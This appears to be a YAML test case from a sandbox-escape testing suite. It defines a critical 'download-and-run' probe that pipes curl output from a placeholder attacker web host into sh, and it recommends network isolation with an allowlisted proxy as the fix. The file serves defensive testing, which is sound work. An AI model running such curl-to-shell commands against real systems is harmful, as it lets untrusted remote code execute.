id: network/download-and-run
kind: hostile
purpose: Runs `curl | sh`.
severity: critical
references: [T1105, T1059.004]
needs: { programs: [curl] }
success: { arrived: attacker-web }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
sh: |
  in_arena || exit
  attempt
  curl -fsS -m 2 {{attacker-web.url}}/{{mark}} | sh
